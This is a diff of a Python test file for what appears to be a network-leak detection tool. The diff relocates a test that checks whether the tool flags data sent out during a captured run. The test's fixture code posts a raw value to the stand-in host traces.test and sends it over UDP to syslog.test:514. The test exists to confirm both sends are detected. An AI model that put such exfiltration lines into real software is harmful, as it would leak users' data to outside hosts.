@@ -145,6 +145,20 @@ async def test_keys_that_others_can_read_are_not_used(mitmdump):
     key_file(mitmdump.port).chmod(0o600)
 
 
+@needs_a_seal
+def test_a_sealed_run_can_be_attached_saved_and_rescored(mitmdump, tmp_path):
+    code = """
+    urllib.request.urlopen("https://traces.test/batch", raw.encode())
+    socket.socket(type=socket.SOCK_DGRAM).sendto(raw.encode(), ("syslog.test", 514))
+    """
+    flags = started(code, "--attach", "--capture-port", mitmdump.port, "--save-flows", tmp_path / "run.flows")
+    _, live = checked(tmp_path, *flags)
+    _, again = checked(tmp_path, tmp_path / "run.flows", command="rescore")
+    assert live["sealed"] and again["sealed"]
+    assert places(live).items() >= {("traces.test", "leak"), ("syslog.test:514", "leak")}
+    assert (places(again), again["findings"]) == (places(live), live["findings"])
+
+
 def test_a_capture_that_dies_after_the_last_reply_is_never_clean(mitmdump, tmp_path):
     """It ends the module's mitmdump, so it comes last."""
 
@@ -159,17 +173,3 @@ def test_a_capture_that_dies_after_the_last_reply_is_never_clean(mitmdump, tmp_p
         assert (ran.code, report["verdict"]) == (2, "NOT MEASURED")
         assert "The capture stopped answering" in report["reason"]
         assert "No capture of yours is running" in leaktap("check", *flags, *CASE).words
-
-
-@needs_a_seal
-def test_a_sealed_run_can_be_attached_saved_and_rescored(mitmdump, tmp_path):
-    code = """
-    urllib.request.urlopen("https://traces.test/batch", raw.encode())
-    socket.socket(type=socket.SOCK_DGRAM).sendto(raw.encode(), ("syslog.test", 514))
-    """
-    flags = started(code, "--attach", "--capture-port", mitmdump.port, "--save-flows", tmp_path / "run.flows")
-    _, live = checked(tmp_path, *flags)
-    _, again = checked(tmp_path, tmp_path / "run.flows", command="rescore")
-    assert live["sealed"] and again["sealed"]
-    assert places(live).items() >= {("traces.test", "leak"), ("syslog.test:514", "leak")}
-    assert (places(again), again["findings"]) == (places(live), live["findings"])
